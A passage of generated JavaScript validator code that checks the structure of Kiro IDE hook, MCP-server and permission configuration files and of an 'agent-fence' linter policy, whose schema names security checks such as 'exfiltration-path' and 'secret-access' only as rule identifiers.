{instancePath,schemaPath:"#/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key0},schema:false,parentSchema:schema33,data};if(vErrors === null){vErrors = [err1];}else {vErrors.push(err1);}errors++;}}if(data.Version !== undefined){let data0 = data.Version;if(typeof data0 !== "string"){const err2 = {instancePath:instancePath+"/Version",schemaPath:"#/properties/Version/type",keyword:"type",params:{type: "string"},schema:schema33.properties.Version.type,parentSchema:schema33.properties.Version,data:data0};if(vErrors === null){vErrors = [err2];}else {vErrors.push(err2);}errors++;}}if(data.Id !== undefined){let data1 = data.Id;if(typeof data1 !== "string"){const err3 = {instancePath:instancePath+"/Id",schemaPath:"#/properties/Id/type",keyword:"type",params:{type: "string"},schema:schema33.properties.Id.type,parentSchema:schema33.properties.Id,data:data1};if(vErrors === null){vErrors = [err3];}else {vErrors.push(err3);}errors++;}}if(data.Statement !== undefined){let data2 = data.Statement;const _errs7 = errors;let valid1 = true;const _errs8 = errors;if(!(Array.isArray(data2))){const err4 = {};if(vErrors === null){vErrors = [err4];}else {vErrors.push(err4);}errors++;}var _valid0 = _errs8 === errors;errors = _errs7;if(vErrors !== null){if(_errs7){vErrors.length = _errs7;}else {vErrors = null;}}let ifClause0;if(_valid0){const _errs10 = errors;if(Array.isArray(data2)){const len0 = data2.length;for(let i0=0; i0<len0; i0++){if(!(validate95(data2[i0], {instancePath:instancePath+"/Statement/" + i0,parentData:data2,parentDataProperty:i0,rootData}))){vErrors = vErrors === null ? validate95.errors : vErrors.concat(validate95.errors);errors = vErrors.length;}}}var _valid0 = _errs10 === errors;valid1 = _valid0;ifClause0 = "then";}else {const _errs12 = errors;if(!(validate95(data2, {instancePath:instancePath+"/Statement",parentData:data,parentDataProperty:"Statement",rootData}))){vErrors = vErrors === null ? validate95.errors : vErrors.concat(validate95.errors);errors = vErrors.length;}var _valid0 = _errs12 === errors;valid1 = _valid0;ifClause0 = "else";}if(!valid1){const err5 = {instancePath:instancePath+"/Statement",schemaPath:"#/properties/Statement/if",keyword:"if",params:{failingKeyword: ifClause0},schema:schema33.properties.Statement.if,parentSchema:schema33.properties.Statement,data:data2};if(vErrors === null){vErrors = [err5];}else {vErrors.push(err5);}errors++;}}}else {const err6 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: "object"},schema:schema33.type,parentSchema:schema33,data};if(vErrors === null){vErrors = [err6];}else {vErrors.push(err6);}errors++;}validate94.errors = vErrors;return errors === 0;}const legacyHook = validate98;const schema35 = {"$schema":"http://json-schema.org/draft-07/schema#","title":"Kiro IDE hook (.kiro/hooks/*.kiro.hook)","type":"object","required":["when","then"],"properties":{"$schema":{},"name":{},"shortName":{},"description":{},"version":{},"workspaceFolderName":{},"enabled":{"type":"boolean","default":true},"when":{"type":"object","required":["type"],"properties":{"type":{"enum":["fileEdited","fileCreated","fileDeleted","promptSubmit","agentStop","preToolUse","postToolUse","preTaskExecution","postTaskExecution","sessionStart","userTriggered"]},"patterns":{"type":"array","items":{"type":"string"}},"toolTypes":{"type":"array","items":{"type":"string"}}},"additionalProperties":false},"then":{"type":"object","allOf":[{"if":{"required":["type"],"properties":{"type":{"const":"runCommand"}}},"then":{"required":["command"]}}],"required":["type"],"properties":{"type":{"enum":["askAgent","runCommand"]},"prompt":{"type":"string"},"command":{"type":"string"},"timeout":{"type":"integer","minimum":0}},"additionalProperties":false}},"additionalProperties":false};function validate98(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if(data && typeof data == "object" && !Array.isArray(data)){if(data.when === undefined){const err0 = {instancePath,schemaPath:"#/required",keyword:"required",params:{missingProperty: "when"},schema:schema35.required,parentSchema:schema35,data};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}if(data.then === undefined){const err1 = {instancePath,schemaPath:"#/required",keyword:"required",params:{missingProperty: "then"},schema:schema35.required,parentSchema:schema35,data};if(vErrors === null){vErrors = [err1];}else {vErrors.push(err1);}errors++;}for(const key0 in data){if(!(func2.call(schema35.properties, key0))){const err2 = {instancePath,schemaPath:"#/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key0},schema:false,parentSchema:schema35,data};if(vErrors === null){vErrors = [err2];}else {vErrors.push(err2);}errors++;}}if(data.enabled !== undefined){let data0 = data.enabled;if(typeof data0 !== "boolean"){const err3 = {instancePath:instancePath+"/enabled",schemaPath:"#/properties/enabled/type",keyword:"type",params:{type: "boolean"},schema:schema35.properties.enabled.type,parentSchema:schema35.properties.enabled,data:data0};if(vErrors === null){vErrors = [err3];}else {vErrors.push(err3);}errors++;}}if(data.when !== undefined){let data1 = data.when;if(data1 && typeof data1 == "object" && !Array.isArray(data1)){if(data1.type === undefined){const err4 = {instancePath:instancePath+"/when",schemaPath:"#/properties/when/required",keyword:"required",params:{missingProperty: "type"},schema:schema35.properties.when.required,parentSchema:schema35.properties.when,data:data1};if(vErrors === null){vErrors = [err4];}else {vErrors.push(err4);}errors++;}for(const key1 in data1){if(!(((key1 === "type") || (key1 === "patterns")) || (key1 === "toolTypes"))){const err5 = {instancePath:instancePath+"/when",schemaPath:"#/properties/when/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key1},schema:false,parentSchema:schema35.properties.when,data:data1};if(vErrors === null){vErrors = [err5];}else {vErrors.push(err5);}errors++;}}if(data1.type !== undefined){let data2 = data1.type;if(!(((((((((((data2 === "fileEdited") || (data2 === "fileCreated")) || (data2 === "fileDeleted")) || (data2 === "promptSubmit")) || (data2 === "agentStop")) || (data2 === "preToolUse")) || (data2 === "postToolUse")) || (data2 === "preTaskExecution")) || (data2 === "postTaskExecution")) || (data2 === "sessionStart")) || (data2 === "userTriggered"))){const err6 = {instancePath:instancePath+"/when/type",schemaPath:"#/properties/when/properties/type/enum",keyword:"enum",params:{allowedValues: schema35.properties.when.properties.type.enum},schema:schema35.properties.when.properties.type.enum,parentSchema:schema35.properties.when.properties.type,data:data2};if(vErrors === null){vErrors = [err6];}else {vErrors.push(err6);}errors++;}}if(data1.patterns !== undefined){let data3 = data1.patterns;if(Array.isArray(data3)){const len0 = data3.length;for(let i0=0; i0<len0; i0++){let data4 = data3[i0];if(typeof data4 !== "string"){const err7 = {instancePath:instancePath+"/when/patterns/" + i0,schemaPath:"#/properties/when/properties/patterns/items/type",keyword:"type",params:{type: "string"},schema:schema35.properties.when.properties.patterns.items.type,parentSchema:schema35.properties.when.properties.patterns.items,data:data4};if(vErrors === null){vErrors = [err7];}else {vErrors.push(err7);}errors++;}}}else {const err8 = {instancePath:instancePath+"/when/patterns",schemaPath:"#/properties/when/properties/patterns/type",keyword:"type",params:{type: "array"},schema:schema35.properties.when.properties.patterns.type,parentSchema:schema35.properties.when.properties.patterns,data:data3};if(vErrors === null){vErrors = [err8];}else {vErrors.push(err8);}errors++;}}if(data1.toolTypes !== undefined){let data5 = data1.toolTypes;if(Array.isArray(data5)){const len1 = data5.length;for(let i1=0; i1<len1; i1++){let data6 = data5[i1];if(typeof data6 !== "string"){const err9 = {instancePath:instancePath+"/when/toolTypes/" + i1,schemaPath:"#/properties/when/properties/toolTypes/items/type",keyword:"type",params:{type: "string"},schema:schema35.properties.when.properties.toolTypes.items.type,parentSchema:schema35.properties.when.properties.toolTypes.items,data:data6};if(vErrors === null){vErrors = [err9];}else {vErrors.push(err9);}errors++;}}}else {const err10 = {instancePath:instancePath+"/when/toolTypes",schemaPath:"#/properties/when/properties/toolTypes/type",keyword:"type",params:{type: "array"},schema:schema35.properties.when.properties.toolTypes.type,parentSchema:schema35.properties.when.properties.toolTypes,data:data5};if(vErrors === null){vErrors = [err10];}else {vErrors.push(err10);}errors++;}}}else {const err11 = {instancePath:instancePath+"/when",schemaPath:"#/properties/when/type",keyword:"type",params:{type: "object"},schema:schema35.properties.when.type,parentSchema:schema35.properties.when,data:data1};if(vErrors === null){vErrors = [err11];}else {vErrors.push(err11);}errors++;}}if(data.then !== undefined){let data7 = data.then;const _errs19 = errors;let valid7 = true;const _errs20 = errors;if(data7 && typeof data7 == "object" && !Array.isArray(data7)){let missing0;if((data7.type === undefined) && (missing0 = "type")){const err12 = {};if(vErrors === null){vErrors = [err12];}else {vErrors.push(err12);}errors++;}else {if(data7.type !== undefined){if("runCommand" !== data7.type){const err13 = {};if(vErrors === null){vErrors = [err13];}else {vErrors.push(err13);}errors++;}}}}var _valid0 = _errs20 === errors;errors = _errs19;if(vErrors !== null){if(_errs19){vErrors.length = _errs19;}else {vErrors = null;}}if(_valid0){const _errs22 = errors;if(data7 && typeof data7 == "object" && !Array.isArray(data7)){if(data7.command === undefined){const err14 = {instancePath:instancePath+"/then",schemaPath:"#/properties/then/allOf/0/then/required",keyword:"required",params:{missingProperty: "command"},schema:schema35.properties.then.allOf[0].then.required,parentSchema:schema35.properties.then.allOf[0].then,data:data7};if(vErrors === null){vErrors = [err14];}else {vErrors.push(err14);}errors++;}}var _valid0 = _errs22 === errors;valid7 = _valid0;}if(!valid7){const err15 = {instancePath:instancePath+"/then",schemaPath:"#/properties/then/allOf/0/if",keyword:"if",params:{failingKeyword: "then"},schema:schema35.properties.then.allOf[0].if,parentSchema:schema35.properties.then.allOf[0],data:data7};if(vErrors === null){vErrors = [err15];}else {vErrors.push(err15);}errors++;}if(data7 && typeof data7 == "object" && !Array.isArray(data7)){if(data7.type === undefined){const err16 = {instancePath:instancePath+"/then",schemaPath:"#/properties/then/required",keyword:"required",params:{missingProperty: "type"},schema:schema35.properties.then.required,parentSchema:schema35.properties.then,data:data7};if(vErrors === null){vErrors = [err16];}else {vErrors.push(err16);}errors++;}for(const key2 in data7){if(!((((key2 === "type") || (key2 === "prompt")) || (key2 === "command")) || (key2 === "timeout"))){const err17 = {instancePath:instancePath+"/then",schemaPath:"#/properties/then/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key2},schema:false,parentSchema:schema35.properties.then,data:data7};if(vErrors === null){vErrors = [err17];}else {vErrors.push(err17);}errors++;}}if(data7.type !== undefined){let data9 = data7.type;if(!((data9 === "askAgent") || (data9 === "runCommand"))){const err18 = {instancePath:instancePath+"/then/type",schemaPath:"#/properties/then/properties/type/enum",keyword:"enum",params:{allowedValues: schema35.properties.then.properties.type.enum},schema:schema35.properties.then.properties.type.enum,parentSchema:schema35.properties.then.properties.type,data:data9};if(vErrors === null){vErrors = [err18];}else {vErrors.push(err18);}errors++;}}if(data7.prompt !== undefined){let data10 = data7.prompt;if(typeof data10 !== "string"){const err19 = {instancePath:instancePath+"/then/prompt",schemaPath:"#/properties/then/properties/prompt/type",keyword:"type",params:{type: "string"},schema:schema35.properties.then.properties.prompt.type,parentSchema:schema35.properties.then.properties.prompt,data:data10};if(vErrors === null){vErrors = [err19];}else {vErrors.push(err19);}errors++;}}if(data7.command !== undefined){let data11 = data7.command;if(typeof data11 !== "string"){const err20 = {instancePath:instancePath+"/then/command",schemaPath:"#/properties/then/properties/command/type",keyword:"type",params:{type: "string"},schema:schema35.properties.then.properties.command.type,parentSchema:schema35.properties.then.properties.command,data:data11};if(vErrors === null){vErrors = [err20];}else {vErrors.push(err20);}errors++;}}if(data7.timeout !== undefined){let data12 = data7.timeout;if(!(((typeof data12 == "number") && (!(data12 % 1) && !isNaN(data12))) && (isFinite(data12)))){const err21 = {instancePath:instancePath+"/then/timeout",schemaPath:"#/properties/then/properties/timeout/type",keyword:"type",params:{type: "integer"},schema:schema35.properties.then.properties.timeout.type,parentSchema:schema35.properties.then.properties.timeout,data:data12};if(vErrors === null){vErrors = [err21];}else {vErrors.push(err21);}errors++;}if((typeof data12 == "number") && (isFinite(data12))){if(data12 < 0 || isNaN(data12)){const err22 = {instancePath:instancePath+"/then/timeout",schemaPath:"#/properties/then/properties/timeout/minimum",keyword:"minimum",params:{comparison: ">=", limit: 0},schema:0,parentSchema:schema35.properties.then.properties.timeout,data:data12};if(vErrors === null){vErrors = [err22];}else {vErrors.push(err22);}errors++;}}}}else {const err23 = {instancePath:instancePath+"/then",schemaPath:"#/properties/then/type",keyword:"type",params:{type: "object"},schema:schema35.properties.then.type,parentSchema:schema35.properties.then,data:data7};if(vErrors === null){vErrors = [err23];}else {vErrors.push(err23);}errors++;}}}else {const err24 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: "object"},schema:schema35.type,parentSchema:schema35,data};if(vErrors === null){vErrors = [err24];}else {vErrors.push(err24);}errors++;}validate98.errors = vErrors;return errors === 0;}const mcp = validate22;const schema7 = {"$schema":"http://json-schema.org/draft-07/schema#","title":"Kiro MCP servers (.kiro/settings/mcp.json)","type":"object","properties":{"$schema":{},"mcpServers":{"$ref":"#/definitions/servers"}},"additionalProperties":false,"definitions":{"servers":{"type":"object","additionalProperties":{"$ref":"#/definitions/server"},"errorMessage":"Give each server its settings: `{\"name\": {\"command\": \"…\"}}`."},"server":{"type":"object","properties":{"command":{"type":"string"},"args":{"type":"array","items":{"type":"string"}},"cwd":{},"env":{"type":"object","additionalProperties":{"type":"string"}},"url":{"type":"string"},"headers":{"type":"object","additionalProperties":{"type":"string"}},"oauth":{"type":["object","null"]},"oauthScopes":{"type":"array","items":{"type":"string"}},"type":{"type":"string"},"timeout":{"type":"integer","minimum":0},"requestTimeout":{},"waitForReady":{},"versionNegotiation":{},"description":{},"disabled":{"type":"boolean","default":false},"disabledTools":{"type":"array","items":{"type":"string"}},"autoApprove":{"type":"array","items":{"type":"string"}}},"additionalProperties":false}}};function validate23(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if(data && typeof data == "object" && !Array.isArray(data)){for(const key0 in data){if(!(validate24(data[key0], {instancePath:instancePath+"/" + key0.replace(/~/g, "~0").replace(/\//g, "~1"),parentData:data,parentDataProperty:key0,rootData}))){vErrors = vErrors === null ? validate24.errors : vErrors.concat(validate24.errors);errors = vErrors.length;}}}else {const err0 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: "object"},schema:schema8.type,parentSchema:schema8,data};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}validate23.errors = vErrors;return errors === 0;}function validate22(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if(data && typeof data == "object" && !Array.isArray(data)){for(const key0 in data){if(!((key0 === "$schema") || (key0 === "mcpServers"))){const err0 = {instancePath,schemaPath:"#/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key0},schema:false,parentSchema:schema7,data};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}}if(data.mcpServers !== undefined){if(!(validate23(data.mcpServers, {instancePath:instancePath+"/mcpServers",parentData:data,parentDataProperty:"mcpServers",rootData}))){vErrors = vErrors === null ? validate23.errors : vErrors.concat(validate23.errors);errors = vErrors.length;}}}else {const err1 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: "object"},schema:schema7.type,parentSchema:schema7,data};if(vErrors === null){vErrors = [err1];}else {vErrors.push(err1);}errors++;}validate22.errors = vErrors;return errors === 0;}const permissions = validate73;const schema22 = {"$schema":"http://json-schema.org/draft-07/schema#","title":"Kiro permissions (permissions.yaml, managed-settings.json)","type":"object","required":["rules"],"properties":{"$schema":{},"rules":{"$ref":"#/definitions/rules"},"policies":{"$ref":"#/definitions/presets"},"version":{}},"additionalProperties":false,"definitions":{"rules":{"type":"array","items":{"$ref":"#/definitions/rule"}},"rule":{"type":"object","required":["capability","effect"],"properties":{"capability":{"enum":["fs_read","fs_write","filesystem","shell","web_fetch","web_search","mcp","subagent","skill","power","context","diagnostics","sandbox_network","workflow","sessions","signin_method","builtin","all"],"type":"string"},"effect":{"enum":["allow","ask","deny","evaluate"]},"match":{"type":"array","items":{"type":"string"},"errorMessage":"Write `[\"pattern\"]`, even for one."},"exclude":{"type":"array","items":{"type":"string"},"errorMessage":"Write `[\"pattern\"]`, even for one."}},"additionalProperties":false},"presets":{"type":"array","items":{"enum":["allow-all","read-workspace","edit-workspace","read-all","read-only-shell","dev-shell","approve-for-me"],"type":"string"}}}};function validate74(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if(Array.isArray(data)){const len0 = data.length;for(let i0=0; i0<len0; i0++){if(!(validate75(data[i0], {instancePath:instancePath+"/" + i0,parentData:data,parentDataProperty:i0,rootData}))){vErrors = vErrors === null ? validate75.errors : vErrors.concat(validate75.errors);errors = vErrors.length;}}}else {const err0 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: "array"},schema:schema23.type,parentSchema:schema23,data};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}validate74.errors = vErrors;return errors === 0;}function validate78(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if(Array.isArray(data)){const len0 = data.length;for(let i0=0; i0<len0; i0++){let data0 = data[i0];if(typeof data0 !== "string"){const err0 = {instancePath:instancePath+"/" + i0,schemaPath:"#/items/type",keyword:"type",params:{type: "string"},schema:schema25.items.type,parentSchema:schema25.items,data:data0};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}if(!(((((((data0 === "allow-all") || (data0 === "read-workspace")) || (data0 === "edit-workspace")) || (data0 === "read-all")) || (data0 === "read-only-shell")) || (data0 === "dev-shell")) || (data0 === "approve-for-me"))){const err1 = {instancePath:instancePath+"/" + i0,schemaPath:"#/items/enum",keyword:"enum",params:{allowedValues: schema25.items.enum},schema:schema25.items.enum,parentSchema:schema25.items,data:data0};if(vErrors === null){vErrors = [err1];}else {vErrors.push(err1);}errors++;}}}else {const err2 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: "array"},schema:schema25.type,parentSchema:schema25,data};if(vErrors === null){vErrors = [err2];}else {vErrors.push(err2);}errors++;}validate78.errors = vErrors;return errors === 0;}function validate73(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if(data && typeof data == "object" && !Array.isArray(data)){if(data.rules === undefined){const err0 = {instancePath,schemaPath:"#/required",keyword:"required",params:{missingProperty: "rules"},schema:schema22.required,parentSchema:schema22,data};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}for(const key0 in data){if(!((((key0 === "$schema") || (key0 === "rules")) || (key0 === "policies")) || (key0 === "version"))){const err1 = {instancePath,schemaPath:"#/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key0},schema:false,parentSchema:schema22,data};if(vErrors === null){vErrors = [err1];}else {vErrors.push(err1);}errors++;}}if(data.rules !== undefined){if(!(validate74(data.rules, {instancePath:instancePath+"/rules",parentData:data,parentDataProperty:"rules",rootData}))){vErrors = vErrors === null ? validate74.errors : vErrors.concat(validate74.errors);errors = vErrors.length;}}if(data.policies !== undefined){if(!(validate78(data.policies, {instancePath:instancePath+"/policies",parentData:data,parentDataProperty:"policies",rootData}))){vErrors = vErrors === null ? validate78.errors : vErrors.concat(validate78.errors);errors = vErrors.length;}}}else {const err2 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: "object"},schema:schema22.type,parentSchema:schema22,data};if(vErrors === null){vErrors = [err2];}else {vErrors.push(err2);}errors++;}validate73.errors = vErrors;return errors === 0;}const policy = validate99;const schema36 = {"$schema":"http://json-schema.org/draft-07/schema#","title":"agent-fence policy (.github/agent-fence.yml)","type":"object","properties":{"$schema":{},"version":{"const":1,"errorMessage":"A newer format needs a newer agent-fence."},"engines":{"type":"array","items":{"enum":["v2","v3"]},"minItems":1},"failOn":{"enum":["low","medium","high","critical","never"],"default":"low"},"approvers":{"type":"array","minItems":1,"items":{"type":"string","pattern":"^@?[\\w-]+$","errorMessage":"Write the login of a person; the token cannot read teams."}},"selfApproval":{"type":"boolean"},"ignore":{"type":"array","items":{"type":"string"}},"rules":{"type":"object","properties":{"boundary-test":{"$ref":"#/definitions/level"},"broad-aws":{"$ref":"#/definitions/level"},"bypassable-deny":{"$ref":"#/definitions/level"},"command-escape":{"$ref":"#/definitions/level"},"dead-guard":{"$ref":"#/definitions/level"},"delegation-escalation":{"$ref":"#/definitions/level"},"destructive-command":{"$ref":"#/definitions/level"},"dropped-rule":{"$ref":"#/definitions/level"},"duplicate-agent":{"$ref":"#/definitions/level"},"duplicate-key":{"$ref":"#/definitions/level"},"empty-match":{"$ref":"#/definitions/level"},"engine-mismatch":{"$ref":"#/definitions/level"},"exfiltration-path":{"$ref":"#/definitions/level"},"hidden-unicode":{"$ref":"#/definitions/level"},"iam-escalation":{"$ref":"#/definitions/level"},"insecure-url":{"$ref":"#/definitions/level"},"invalid-config":{"$ref":"#/definitions/level"},"invalid-pattern":{"$ref":"#/definitions/level"},"literal-secret":{"$ref":"#/definitions/level"},"missing-file":{"$ref":"#/definitions/level"},"not-loaded":{"$ref":"#/definitions/level"},"open-sandbox":{"$ref":"#/definitions/level"},"pattern-dialect":{"$ref":"#/definitions/level"},"remote-script":{"$ref":"#/definitions/level"},"role-ceiling":{"$ref":"#/definitions/level"},"role-mismatch":{"$ref":"#/definitions/level"},"secret-access":{"$ref":"#/definitions/level"},"self-modification":{"$ref":"#/definitions/level"},"shadowed-rule":{"$ref":"#/definitions/level"},"shared-role":{"$ref":"#/definitions/level"},"stale-waiver":{"$ref":"#/definitions/level"},"trust-all-in-ci":{"$ref":"#/definitions/level"},"unknown-key":{"$ref":"#/definitions/level"},"unknown-tool":{"$ref":"#/definitions/level"},"unpinned-server":{"$ref":"#/definitions/level"},"unrestricted-mcp":{"$ref":"#/definitions/level"},"unrestricted-shell":{"$ref":"#/definitions/level"},"unrestricted-write":{"$ref":"#/definitions/level"},"unused-approval":{"$ref":"#/definitions/level"},"void-allowlist":{"$ref":"#/definitions/level"},"weak-deny":{"$ref":"#/definitions/level"}},"additionalProperties":false},"waivers":{"type":"array","items":{"type":"object","required":["rule","reason","expires"],"properties":{"rule":{"enum":["boundary-test","broad-aws","bypassable-deny","command-escape","dead-guard","delegation-escalation","destructive-command","dropped-rule","duplicate-agent","duplicate-key","empty-match","engine-mismatch","exfiltration-path","hidden-unicode","iam-escalation","insecure-url","invalid-config","invalid-pattern","literal-secret","missing-file","not-loaded","open-sandbox","pattern-dialect","remote-script","role-ceiling","role-mismatch","secret-access","self-modification","shadowed-rule","shared-role","stale-waiver","trust-all-in-ci","unknown-key","unknown-tool","unpinned-server","unrestricted-mcp","unrestricted-shell","unrestricted-write","unused-approval","void-allowlist","weak-deny"]},"agent":{"type":"string"},"path":{"type":"string"},"reason":{"type":"string","minLength":1},"expires":{"type":"string","pattern":"^\\d{4}-\\d\\d-\\d\\d$","errorMessage":"Write a date as YYYY-MM-DD."}},"additionalProperties":false}},"requireRole":{"type":"boolean","default":false},"roles":{"type":"object","additionalProperties":{"type":"object","required":["agents"],"properties":{"agents":{"type":"array","items":{"type":"string"}},"ceiling":{"type":"array","items":{"type":"object","required":["capability","effect"],"properties":{"capability":{"enum":["shell","fs_read","fs_write","aws","mcp","web_fetch","web_search","subagent","skill","power","context","diagnostics","sandbox_network","workflow","sessions","filesystem","builtin","all"]},"effect":{"enum":["allow","evaluate","ask","deny"]},"match":{"type":"array","items":{"type":"string"}},"exclude":{"type":"array","items":{"type":"string"}}},"additionalProperties":false}},"iamPolicy":{"type":"string","minLength":1}},"additionalProperties":false}},"tests":{"type":"array","items":{"type":"object","required":["agent"],"properties":{"agent":{"type":"string"},"name":{"type":"string"},"headless":{"type":"boolean"},"deny":{"$ref":"#/definitions/actions"},"ask":{"$ref":"#/definitions/actions"},"allow":{"$ref":"#/definitions/actions"}},"additionalProperties":false}}},"additionalProperties":false,"definitions":{"level":{"enum":["error","warning","notice","off"]},"actions":{"type":"object","properties":{"shell":{"$ref":"#/definitions/resources"},"fs_read":{"$ref":"#/definitions/resources"},"fs_write":{"$ref":"#/definitions/resources"},"aws":{"$ref":"#/definitions/resources"},"mcp":{"$ref":"#/definitions/resources"},"web_fetch":{"$ref":"#/definitions/resources"},"web_search":{"$ref":"#/definitions/resources"},"subagent":{"$ref":"#/definitions/resources"},"skill":{"$ref":"#/definitions/resources"},"power":{"$ref":"#/definitions/resources"},"context":{"$ref":"#/definitions/resources"},"diagnostics":{"$ref":"#/definitions/resources"},"sandbox_network":{"$ref":"#/definitions/resources"},"workflow":{"$ref":"#/definitions/resources"},"sessions":{"$ref":"#/definitions/resources"},"grep":{"$ref":"#/definitions/resources"},"glob":{"$ref":"#/definitions/resources"},"code_search":{"$ref":"#/definitions/resources"},"code_edit":{"$ref":"#/definitions/resources"}},"additionalProperties":false},"resources":{"type":"array","items":{"type":"string"}}}};const pattern3 = new RegExp("^@?[\\w-]+$", "u");const pattern4 = new RegExp("^\\d{4}-\\d\\d-\\d\\d$", "u");const schema37 = {"enum":["error","warning","notice","off"]};function validate100(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if(!((((data === "error") || (data === "warning")) || (data === "notice")) || (data === "off"))){const err0 = {instancePath,schemaPath:"#/enum",keyword:"enum",params:{allowedValues: schema37.enum},schema:schema37.enum,parentSchema:schema37,data};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}validate100.errors = vErrors;return errors === 0;}const schema38 = {"type":"object","properties":{"shell":{"$ref":"#/definitions/resources"},"fs_read":{"$ref":"#/definitions/resources"},"fs_write":{"$ref":"#/definitions/resources"},"aws":{"$ref":"#/definitions/resources"},"mcp":{"$ref":"#/definitions/resources"},"web_fetch":{"$ref":"#/definitions/resources"},"web_search":{"$ref":"#/definitions/resources"},"subagent":{"$ref":"#/definitions/resources"},"skill":{"$ref":"#/definitions/resources"},"power":{"$ref":"#/definitions/resources"},"context":{"$ref":"#/definitions/resources"},"diagnostics":{"$ref":"#/definitions/resources"},"sandbox_network":{"$ref":"#/definitions/resources"},"workflow":{"$ref":"#/definitions/resources"},"sessions":{"$ref":"#/definitions/resources"},"grep":{"$ref":"#/definitions/resources"},"glob":{"$ref":"#/definitions/resources"},"code_search":{"$ref":"#/definitions/resources"},"code_edit":{"$ref":"#/definitions/resources"}},"additionalProperties":false};const schema39 = {"type":"array","items":{"type":"string"}};function validate143(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if(Array.isArray(data)){const len0 = data.length;for(let i0=0; i0<len0; i0++){let data0 = data[i0];if(typeof data0 !== "string"){const err0 = {instancePath:instancePath+"/" + i0,schemaPath:"#/items/type",keyword:"type",params:{type: "string"},schema:schema39.items.type,parentSchema:schema39.items,data:data0};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}}}else {const err1 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: "array"},schema:schema39.type,parentSchema:schema39,data};if(vErrors === null){vErrors = [err1];}else {vErrors.push(err1);}errors++;}validate143.errors = vErrors;return errors === 0;}function validate142(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if(data && typeof data == "object" && !Array.isArray(data)){for(const key0 in data){if(!(func2.call(schema38.properties, key0))){const err0 = {instancePath,schemaPath:"#/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key0},schema:false,parentSchema:schema38,data};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}}if(data.shell !== undefined){if(!(validate143(data.shell, {instancePath:instancePath+"/shell",parentData:data,parentDataProperty:"shell",rootData}))){vErrors = vErrors === null ? validate143.errors : vErrors.concat(validate143.errors);errors = vErrors.length;}}if(data.fs_read !== undefined){if(!(validate143(data.fs_read, {instancePath:instancePath+"/fs_read",parentData:data,parentDataProperty:"fs_read",rootData}))){vErrors = vErrors === null ? validate143.errors : vErrors.concat(validate143.errors);errors = vErrors.length;}}if(data.fs_write !== undefined){if(!(validate143(data.fs_write, {instancePath:instancePath+"/fs_write",parentData:data,parentDataProperty:"fs_write",rootData}))){vErrors = vErrors === null ? validate143.errors : vErrors.concat(validate143.errors);errors = vErrors.length;}}if(data.aws !== undefined){if(!(validate143(data.aws, {instancePath:instancePath+"/aws",parentData:data,parentDataProperty:"aws",rootData}))){vErrors = vErrors === null ? validate143.errors : vErrors.concat(validate143.errors);errors = vErrors.length;}}if(data.mcp !== undefined){if(!(validate143(data.mcp, {instancePath:instancePath+"/mcp",parentData:data,parentDataProperty:"mcp",rootData}))){vErrors = vErrors === null ? validate143.errors : vErrors.concat(validate143.errors);errors = vErrors.length;}}if(data.web_fetch !== undefined){if(!(validate143(data.web_fetch, {instancePath:instancePath+"/web_fetch",parentData:data,parentDataProperty:"web_fetch",rootData}))){vErrors = vErrors === null ? validate143.errors : vErrors.concat(validate143.errors);errors = vErrors.length;}}if(data.web_search !== undefined){if(!(validate143(data.web_search, {instancePath:instancePath+"/web_search",parentData:data,parentDataProperty:"web_search",rootData}))){vErrors = vErrors === null ? validate143.errors : vErrors.concat(validate143.errors);errors = vErrors.length;}}if(data.subagent !== undefined){if(!(validate143(data.subagent, {instancePath:instancePath+"/subagent",parentData:data,parentDataProperty:"subagent",rootData}))){vErrors = vErrors === null ? validate143.errors : vErrors.concat(validate143.errors);errors = vErrors.length;}}if(data.skill !== undefined){if(!(validate143(data.skill, {instancePath:instancePath+"/skill",parentData:data,parentDataProperty:"skill",rootData}))){vErrors = vErrors === null ? validate143.errors : vErrors.concat(validate143.errors);errors = vErrors.length;}}if(data.power !== undefined){if(!(validate143(data.power, {instancePath:instancePath+"/power",parentData:data,parentDataProperty:"power",rootData}))){vErrors = vErrors === null ? validate143.errors : vErrors.concat(validate143.errors);errors = vErrors.length;}}if(data.context !== undefined){if(!(validate143(data.context, {instancePath:instancePath+"/context",parentData:data,parentDataProperty:"context",rootData}))){vErrors = vErrors === null ? validate143.errors : vErrors.concat(validate143.errors);errors = vErrors.length;}}if(data.diagnostics !== undefined){if(!(validate143(data.diagnostics, 